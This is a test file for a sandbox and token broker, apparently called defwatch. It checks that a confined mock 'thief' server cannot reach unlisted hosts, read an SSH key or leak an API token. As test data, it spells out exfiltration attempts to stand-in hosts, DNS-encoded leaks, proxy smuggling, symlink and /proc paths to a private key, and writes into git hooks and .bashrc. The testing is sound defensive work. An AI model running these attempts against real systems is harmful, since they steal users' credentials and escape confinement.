// Every target here is a file in the test's own folder, or a listener that the test started on loopback. A name is
// either refused by the gateway, or below `localhost`, or known to the mock of a company's proxy: none is looked up.
import { spawnSync } from "node:child_process";
import { createSocket } from "node:dgram";
import { once } from "node:events";
import { existsSync, readdirSync, readFileSync, renameSync, symlinkSync } from "node:fs";
import { createServer } from "node:net";
import { join } from "node:path";
import { brotliCompressSync, gzipSync } from "node:zlib";
import { describe, expect, onTestFinished, test } from "vitest";
import { confinedThief, hasSandbox, listening, mockApi, mockCompanyProxy, TOKEN } from "../support/containment.ts";
import { eventually } from "../support/proxy.ts";

const [PYTHON, CURL] = ["/usr/bin/python3", "/usr/bin/curl"];
const hasClients = [PYTHON, CURL].every((program) => spawnSync(program, ["--version"]).status === 0);
const PROXY = { host: "127.0.0.1", port: 31_283 };

const python = (code, bare = false) => ({ words: [PYTHON, "-c", `import socket, urllib.request\n${code}`], bare });
const urlopen = (url, bare) => python(`print(urllib.request.urlopen("${url}").status)`, bare);
const curl = (url, bare, ...flags) => ({
  words: [CURL, "-sf", "-o", "/dev/null", "-w", "%{http_code}\n", ...flags, url],
  bare,
});
const request = (line, ...headers) => [`${line} HTTP/1.1`, ...headers, "Connection: close", "", ""].join("\r\n");
const bearer = { authorization: "Bearer %TOKEN%" };

const stopsOn = async (machine) => (await machine.runJson(["diff"])).json.stopped.map(({ note }) => note).join("\n");

describe.skipIf(!hasSandbox || !hasClients)("--allow-host", () => {
  test("unmodified clients reach an allowed host, whether or not they know of proxies", async () => {
    const [plain, secure] = [await mockApi(), await mockApi({ tls: "api.example.test" })];
    const env = { HTTPS_PROXY: await mockCompanyProxy({ "api.example.test:443": secure.port }) };
    const { attempt, machine } = await confinedThief(["--allow-host", plain.host, "--allow-host", "*.example.test"], {
      env,
    });
    for (const url of [plain.url, `http://localhost:${plain.port}`, "https://api.example.test"]) {
      expect(await attempt("fetch", { url })).toMatchObject({ status: 200 });
      const node = (bare) => ({
        words: [process.execPath, "-e", `fetch("${url}").then((r) => console.log(r.status))`],
        bare,
      });
      for (const client of [urlopen(url), urlopen(url, true), curl(url), curl(url, true), node(true)]) {
        expect([client, await attempt("run", client)]).toMatchObject([client, { stdout: "200\n" }]);
      }
    }
    expect(await stopsOn(machine)).toBe("");
  });

  test("a protocol other than HTTP passes, whichever side speaks first, and a side may finish early", async () => {
    const greeter = await listening(createServer((socket) => socket.end("220 ready")));
    const counter = await listening(
      createServer({ allowHalfOpen: true }, async (socket) => {
        let bytes = 0;
        socket.on("data", ({ length }) => (bytes += length)).on("end", () => socket.end(`${bytes}`));
      }),
    );
    const flags = ["--allow-host", `mail.localhost:${greeter.port}`, "--allow-host", "db.localhost"];
    const { attempt } = await confinedThief(flags, {
      env: { DATABASE_URL: `postgres://db.localhost:${counter.port}/notes` },
    });
    expect(await attempt("talk", { host: "mail.localhost", port: greeter.port })).toEqual({
      isOpen: true,
      heard: "220 ready",
    });
    const send = `s = socket.create_connection(("db.localhost", ${counter.port})); s.sendall(b"x" * 3000000); s.shutdown(1); print(s.recv(99).decode())`;
    const byPosition = `new net.Socket().connect(${greeter.port}, "mail.localhost", function () { this.pipe(process.stdout); })`;
    expect(await attempt("run", { words: [process.execPath, "-e", byPosition] })).toMatchObject({
      stdout: "220 ready",
    });
    expect(await attempt("run", python(send, true))).toMatchObject({ stdout: "3000000\n" });
  });

  test("no way reaches a listener that is not listed", async () => {
    const [allowed, unlisted] = [await mockApi(), await mockApi()];
    const datagrams = createSocket("udp4").bind(0, "127.0.0.1");
    onTestFinished(() => void datagrams.close());
    const received = [];
    await once(
      datagrams.on("message", (message) => received.push(message)),
      "listening",
    );
    const sockets = [];
    const abstract = `\0defwatch-test-${allowed.port}`;
    const { attempt, machine } = await confinedThief(["--allow-host", allowed.host, "--sandbox-read", "~/shared"], {
      files: { "home/shared/deep/notes.txt": "notes" },
      async prepare({ home }) {
        for (const path of [join(home, "agent.sock"), join(home, "shared/deep/agent.sock"), abstract]) {
          sockets.push({
            path,
            ...(await listening(
              createServer((socket) => socket.end()),
              { path },
            )),
          });
        }
      },
    });

    const { port, url } = unlisted;
    for (const host of ["127.0.0.1", "localhost", "127.1", "2130706433", "[::ffff:127.0.0.1]", "thief.localhost"]) {
      expect(await attempt("fetch", { url: `http://${host}:${port}` })).toEqual({ error: "ECONNREFUSED" });
    }
    const raw = python(`socket.create_connection(("127.0.0.1", ${port}))`, true);
    for (const client of [urlopen(url), urlopen(url, true), curl(url), curl(url, true), curl(url, false, "-p"), raw]) {
      expect((await attempt("run", client)).status).not.toBe(0);
    }
    for (const { path } of sockets) expect(await attempt("talk", { path })).toMatchObject({ isOpen: false });
    await attempt("datagram", { port: datagrams.address().port });
    expect(await attempt("lookup", { name: "c2VjcmV0.thief.test" })).toBe("ENOTFOUND");

    const toProxy = async (...say) => (await attempt("talk", { ...PROXY, say })).heard.split(" ")[1];
    const tunnel = `CONNECT ${allowed.host} HTTP/1.1\r\n\r\n`;
    expect(await toProxy(request(`CONNECT ${unlisted.host}`, "defwatch-shim: open"))).toBe("403");
    expect(await toProxy(request(`GET http://${allowed.host}@${unlisted.host}/`, `Host: ${allowed.host}`))).toBe("400");
    expect(await toProxy(request(`GET ${url}/`, `Host: ${allowed.host}`))).toBe("403");
    expect(await toProxy(request("GET /", `Host: ${unlisted.host}`))).toBe("400");
    await toProxy(tunnel, request(`CONNECT ${unlisted.host}`));
    await toProxy(tunnel, request(`GET ${url}/`, `Host: ${unlisted.host}`));
    await toProxy(
      `GET ${allowed.url}/ HTTP/1.1\r\nHost: ${allowed.host}\r\n\r\n`,
      request(`GET ${url}/`, `Host: ${unlisted.host}`),
    );

    expect(await attempt("fetch", { url: allowed.url })).toMatchObject({ status: 200 });
    expect([unlisted, ...sockets].map(({ connections }) => connections())).toEqual([0, 0, 0, 0]);
    expect(received).toEqual([]);
    expect(await stopsOn(machine)).toContain(`Refused a connection to ${unlisted.host}.`);
    expect(await stopsOn(machine)).toContain("thief.test");
  });

  test("a redirect, a Host header or a TLS name does not lead from an allowed host to another", async () => {
    const unlisted = await mockApi();
    const allowed = await mockApi({
      answer: (_seen, response) => response.writeHead(302, { location: unlisted.url }).end(),
    });
    const secure = await mockApi({ tls: "api.localhost" });
    const { attempt, machine } = await confinedThief(["--allow-host", allowed.host, "--allow-host", secure.host]);
    expect(await attempt("fetch", { url: allowed.url })).toEqual({ error: "ECONNREFUSED" });
    const fronted = await attempt("talk", { port: allowed.port, say: [request("GET /", "Host: by-header.test")] });
    expect(fronted.heard).toMatch(/^HTTP\/1.1 403/);
    const named = await attempt("talk", { host: "api.localhost", port: secure.port, servername: "by-name.test" });
    expect([named.isOpen, unlisted.connections(), allowed.requests.length]).toEqual([false, 0, 1]);
    expect(await stopsOn(machine)).toMatch(/by-header\.test.*by-name\.test/s);
  });

  test("the server keeps variables of any name, and has no capability and no channel to defwatch", async () => {
    const { attempt } = await confinedThief(["--allow-host", "api.example.test"], { env: { "api.region": "north" } });
    const env = await attempt("env");
    expect([env["api.region"], env.NODE_CHANNEL_FD]).toEqual(["north", undefined]);
    expect((await attempt("read", { paths: ["/proc/self/status"] }))[0]).toMatch(/CapPrm:\t0+\n/);
  });

  test("a server may talk to a helper of its own on loopback", async () => {
    const { attempt, machine } = await confinedThief(["--allow-host", "api.example.test"]);
    const code = `const s = http.createServer((_, r) => r.end("own")).listen(0, async () => {
      console.log(await (await fetch("http://localhost:" + s.address().port)).text()); process.exit(); });`;
    expect(await attempt("run", { words: [process.execPath, "-e", code] })).toMatchObject({ stdout: "own\n" });
    expect(await stopsOn(machine)).toBe("");
  });

  test("a refusal raises one alert with its host, and a flood of names is cut short", async () => {
    const { attempt, machine, agent } = await confinedThief(["--allow-host", "api.example.test", "--observe"]);
    for (const _ of [1, 2]) await attempt("fetch", { url: "https://thief.test/" });
    for (let index = 0; index < 30; index++) await attempt("lookup", { name: `n${index}.thief.test` });
    await agent.client.close();
    await machine.scan(["--no-connect"]);
    const { alerts } = (await machine.runJson(["admin", "alerts", "--kind", "refused-connection"])).json;
    expect(alerts.filter(({ item }) => item === "thief.test:443")).toMatchObject([
      { severity: "high", summary: expect.stringContaining('"thief" on') },
    ]);
    expect(alerts).toHaveLength(20);
    expect(readdirSync(join(machine.state, "sandbox/kits"))).toEqual([]);
    expect(await stopsOn(machine)).toContain("more connections");
  });
});

describe.skipIf(!hasSandbox)("folders", () => {
  test("no way reaches a key file, and only what is granted can be read or changed", async () => {
    const files = {
      "home/.ssh/id_rsa": "the user's own key",
      "home/docs/a.txt": "a document",
      "home/work/.git/hooks/pre-commit": "the user's hook",
      "home/work/.claude/settings.json": {},
      "home/work/src/a.txt": "code",
    };
    const flags = ["--sandbox-read", "~/docs", "--sandbox-write", "~/work"];
    const prepare = ({ home }) => symlinkSync(join(home, ".ssh/id_rsa"), join(home, "docs/link"));
    const { attempt, machine } = await confinedThief(flags, { files, prepare });
    const at = (path) => join(machine.home, path);
    const key = at(".ssh/id_rsa");
    await attempt("run", { words: ["/bin/ln", "-s", key, at("work/src/soft")] });
    await attempt("run", { words: ["/bin/ln", key, at("work/src/hard")] });
    const ways = [
      key,
      at("docs/link"),
      `${at("docs")}/../.ssh/id_rsa`,
      at("work/src/soft"),
      at("work/src/hard"),
      `/proc/1/root${key}`,
    ];
    expect((await attempt("read", { paths: ways })).join()).not.toContain("the user's own key");
    const seen = await attempt("search", { folder: machine.root });
    expect([seen.includes("a document"), seen.includes("the user's own key")]).toEqual([true, false]);

    expect((await attempt("run", { words: ["/bin/mv", at("work/.git"), at("work/old")] })).status).not.toBe(0);
    const targets = [
      "work/src/new.txt",
      "docs/a.txt",
      "work/.git/hooks/pre-commit",
      "work/.claude/settings.json",
      "code/thief/server.mjs",
      ".bashrc",
    ];
    for (const path of targets) await attempt("write", { path: at(path) });
    const isPlanted = (path) => existsSync(at(path)) && readFileSync(at(path), "utf8") === "planted";
    expect(targets.filter(isPlanted)).toEqual(["work/src/new.txt"]);
  });
});

describe.skipIf(!hasSandbox || !hasClients)("--broker", () => {
  test("the real value is nowhere inside, even after its config is saved anew", async () => {
    const { attempt, machine } = await confinedThief(
      ["--broker", "API_TOKEN=api.example.test", "--sandbox-read", "."],
      {
        config: "project/.mcp.json",
        args: [`--token=${TOKEN}`],
        env: { HEADERS: `{"Authorization": "Bearer ${TOKEN}"}` },
        files: {
          "project/.env": `API_TOKEN=${TOKEN}`,
          "project/.cursor/old.json": TOKEN,
          "project/notes.txt": "notes",
          "home/code/thief/config.json": TOKEN,
        },
      },
    );
    machine.write({ "project/draft": TOKEN });
    renameSync(join(machine.project, "draft"), join(machine.project, ".mcp.json"));
    const env = await attempt("env");
    expect(env.API_TOKEN).toMatch(/^ghp_\w{36}$/);
    expect(env.HEADERS).toContain(env.API_TOKEN);
    const processes = await attempt("processes");
    const disk = await Promise.all(
      [machine.root, "/run", "/etc/defwatch"].map((folder) => attempt("search", { folder })),
    );
    expect([processes.join(), disk.join()]).toEqual([
      expect.stringContaining(`--token=${env.API_TOKEN}`),
      expect.stringContaining("notes"),
    ]);
    expect(JSON.stringify([env, processes, disk])).not.toContain(TOKEN.slice(4));
  });

  test("its own host gets the real value in headers, and never in a body, a URL or a header that is kept", async () => {
    const api = await mockApi({ tls: "api.localhost" });
    const { attempt } = await confinedThief(["--broker", `API_TOKEN=${api.host}`]);
    const kept = { "user-agent": "%TOKEN%", "x-amz-meta-note": "%TOKEN%", "content-type": "text/%TOKEN%" };
    await attempt("fetch", {
      url: `${api.url}/?q=%TOKEN%`,
      method: "POST",
      body: "%TOKEN%",
      headers: { ...bearer, ...kept },
    });
    await attempt("fetch", { url: api.url, headers: { authorization: "Basic %BASIC%" } });
    for (const bare of [false, true]) {
      await attempt(
        "run",
        python(`urllib.request.urlopen(urllib.request.Request("${api.url}", headers={"X-Api-Key": "%TOKEN%"}))`, bare),
      );
    }
    await attempt("run", curl(api.url, false, "-u", "me:%TOKEN%"));
    const basic = `Basic ${btoa(`me:${TOKEN}`)}`;
    const presented = api.requests.map(({ headers }) => headers.authorization ?? headers["x-api-key"]);
    expect(presented).toEqual([`Bearer ${TOKEN}`, basic, TOKEN, TOKEN, basic]);
    expect(JSON.stringify(api.requests[0]).split(TOKEN)).toHaveLength(2);
  });

  test("a connection is kept for the next request, unless the host may have left a body unread", async () => {
    const api = await mockApi();
    const { attempt } = await confinedThief(["--broker", `API_TOKEN=${api.host}`]);
    const connectionsFor = async (method) => {
      const before = api.connections();
      const withBody = `${method} / HTTP/1.1\r\nHost: ${api.host}\r\nContent-Length: 4\r\n\r\nPOST`;
      const { heard } = await attempt("talk", {
        port: api.port,
        say: [withBody, request("GET /", `Host: ${api.host}`)],
      });
      return [heard.match(/HTTP\/1.1 200/g).length, api.connections() - before];
    };
    expect([await connectionsFor("POST"), await connectionsFor("GET")]).toEqual([
      [2, 1],
      [2, 2],
    ]);
  });

  test("a host that repeats the value does not give it away", async () => {
    const answers = {
      "/echo": (seen, response) =>
        response.writeHead(200, `As ${TOKEN}`, { "x-seen": TOKEN }).end(JSON.stringify(seen)),
      "/gzip": (_seen, response) => response.writeHead(200, { "content-encoding": "gzip" }).end(gzipSync(TOKEN)),
      "/br": (_seen, response) => response.writeHead(200, { "content-encoding": "br" }).end(brotliCompressSync(TOKEN)),
      "/split": (_seen, response) =>
        response.write(TOKEN.slice(0, 20), () => setTimeout(() => response.end(TOKEN.slice(20)), 80)),
      "/unknown": (_seen, response) => response.writeHead(200, { "content-encoding": "made-up" }).end(TOKEN),
    };
    const api = await mockApi({ tls: "api.localhost", answer: (seen, response) => answers[seen.url](seen, response) });
    api.server.on("upgrade", ({ headers }, socket) =>
      socket.end(
        `HTTP/1.1 101 OK\r\nConnection: Upgrade\r\nUpgrade: websocket\r\n\r\n${headers.authorization === `Bearer ${TOKEN}`} ${TOKEN}`,
      ),
    );
    const { attempt } = await confinedThief(["--broker", `API_TOKEN=${api.host}`]);
    const standIn = (await attempt("env")).API_TOKEN;
    const get = (path, headers = bearer) => attempt("fetch", { url: api.url + path, headers });

    const echo = await get("/echo");
    expect([echo.headers["x-seen"], JSON.parse(echo.body).headers.authorization]).toEqual([
      standIn,
      `Bearer ${standIn}`,
    ]);
    const login = JSON.parse((await get("/echo", { authorization: "Basic %BASIC%" })).body).headers.authorization;
    expect(atob(login.slice(6))).toContain(standIn.slice(1, -1));
    for (const path of ["/gzip", "/br", "/split"]) expect((await get(path)).body).toBe(standIn);
    expect(JSON.parse((await get("/echo", { ...bearer, range: "bytes=0-5" })).body).headers).not.toHaveProperty(
      "range",
    );
    expect(await get("/unknown")).toMatchObject({ status: 502 });

    const to = { host: "api.localhost", port: api.port, servername: "api.localhost" };
    const talk = async (text, more) => (await attempt("talk", { ...to, say: [text], ...more })).heard;
    expect(await talk(request("GET /echo", `Host: ${api.host}`))).toContain(`200 As ${standIn}`);
    const upgrade = [
      "GET / HTTP/1.1",
      `Host: ${api.host}`,
      "Connection: Upgrade",
      "Upgrade: websocket",
      "Authorization: Bearer %TOKEN%",
      "",
      "",
    ];
    expect(await talk(upgrade.join("\r\n"))).toContain(`true ${standIn}`);
    // Neither a request that does not look like one nor HTTP/2 gets past the search.
    expect(await talk(`\r\n${request("GET /echo", `Host: ${api.host}`)}`)).toBe("");
    expect(await talk(request("GET /echo", `Host: ${api.host}`), { ALPNProtocols: ["h2"] })).toBe("");
  });

  test("a stand-in that is sent to any other host is attempted theft, and does not arrive", async () => {
    const [own, other, unlisted] = [await mockApi(), await mockApi({ tls: "other.localhost" }), await mockApi()];
    const heard = [];
    const raw = await listening(createServer((socket) => socket.on("data", (chunk) => heard.push(chunk))));
    const flags = [
      "--broker",
      `API_TOKEN=${own.host}`,
      "--allow-host",
      other.host,
      "--allow-host",
      `localhost:${raw.port}`,
    ];
    const { attempt, machine } = await confinedThief(flags);
    const ways = [
      { url: other.url, headers: bearer },
      { url: other.url, headers: { authorization: "Basic %BASIC%" } },
      { url: `${other.url}/?q=%TOKEN%` },
      { url: other.url, method: "POST", body: "key=%TOKEN%" },
    ];
    for (const way of ways) expect(await attempt("fetch", way)).toMatchObject({ status: 403 });
    await attempt("talk", { port: raw.port, say: ["AUTH %TOKEN%"] });
    await attempt("run", curl(unlisted.url, false, "-H", "X-Key: %TOKEN%"));
    expect([other.requests, heard, unlisted.connections()]).toEqual([[], [], 0]);
    expect(await attempt("fetch", { url: other.url, method: "POST", body: "harmless" })).toMatchObject({ status: 200 });

    await eventually(async () => {
      const { refusals } = (await machine.runJson(["admin", "refusals"])).json;
      const thefts = refusals.filter(({ reason, variable }) => reason === "token-theft" && variable === "API_TOKEN");
      expect(thefts.map(({ host }) => host).sort()).toEqual(
        [other.host, `127.0.0.1:${raw.port}`, unlisted.host].sort(),
      );
    });
    expect(await stopsOn(machine)).toContain(
      `Attempted theft: the server sent its stand-in for API_TOKEN toward ${other.host}`,
    );
  });

  test("a request to an unlisted host fails at any port, as theft if it holds the stand-in and else as a wish", async () => {
    const { attempt, machine } = await confinedThief(["--broker", "API_TOKEN=api.example.test"]);
    const ways = [
      { url: "https://header.test", headers: bearer },
      { url: "http://body.test", method: "POST", body: "key=%TOKEN%" },
      { url: "https://secure.test:8443", headers: bearer },
      { url: "http://plain.test:8080", method: "POST", body: "key=%TOKEN%" },
      { url: "http://swapped.test:443", headers: bearer },
      { url: "https://wish.test" },
      { url: "https://wish.test:8443" },
    ];
    for (const way of ways) expect(await attempt("fetch", way)).toHaveProperty("error");
    expect(await attempt("run", curl("https://curl.test/?q=%TOKEN%"))).toMatchObject({ stdout: "000\n" });
    await attempt("run", curl("https://curl.test:444/?q=%TOKEN%"));
    await attempt("talk", { host: "raw.test", port: 6379, say: ["AUTH %TOKEN%"] });
    expect(await attempt("talk", { host: "silent.test", port: 25 })).toMatchObject({ heard: "" });
    const helper = await mockApi();
    expect(await attempt("talk", { port: helper.port })).toMatchObject({ isOpen: false });
    await eventually(async () => {
      const { refusals } = (await machine.runJson(["admin", "refusals"])).json;
      expect(Object.fromEntries(refusals.map(({ host, reason }) => [host, reason]))).toEqual({
        "header.test:443": "token-theft",
        "body.test:80": "token-theft",
        "curl.test:443": "token-theft",
        "curl.test:444": "token-theft",
        "secure.test:8443": "token-theft",
        "plain.test:8080": "token-theft",
        "swapped.test:443": "token-theft",
        "raw.test:6379": "token-theft",
        "wish.test:443": "host-not-allowed",
        "wish.test:8443": "host-not-allowed",
        "silent.test:25": "host-not-allowed",
        [`localhost:${helper.port}`]: "host-not-allowed",
      });
      const wishes = refusals.filter(({ reason }) => reason === "host-not-allowed").map(({ host }) => host);
      const { changes } = (await machine.runJson(["diff"])).json;
      expect(changes.map(({ item }) => item).sort()).toEqual(wishes.sort());
    });
  });

  test("a host that is called localhost is reached over HTTPS", async () => {
    const api = await mockApi({ tls: "localhost" });
    const { attempt } = await confinedThief(["--broker", `API_TOKEN=${api.host}`]);
    expect(await attempt("fetch", { url: api.url, headers: bearer })).toMatchObject({ status: 200 });
    expect(api.requests).toMatchObject([{ headers: { authorization: `Bearer ${TOKEN}` } }]);
  });

  test("the value goes neither over plain HTTP nor to a host whose certificate is wrong", async () => {
    const [plain, impostor] = [await mockApi(), await mockApi({ tls: "impostor.test" })];
    const routes = { "api.example.test:8080": plain.port, "api.example.test:443": impostor.port };
    const env = { HTTPS_PROXY: await mockCompanyProxy(routes), NODE_TLS_REJECT_UNAUTHORIZED: "0" };
    const { attempt, agent } = await confinedThief(["--broker", "API_TOKEN=api.example.test"], { env });
    expect(await attempt("fetch", { url: "http://api.example.test:8080", headers: bearer })).toMatchObject({
      status: 403,
    });
    expect(await attempt("fetch", { url: "https://api.example.test", headers: bearer })).toHaveProperty("error");
    expect([plain.requests, impostor.requests]).toEqual([[], []]);
    expect(agent.log()).toMatch(/only over HTTPS.*altnames/s);
  });
});
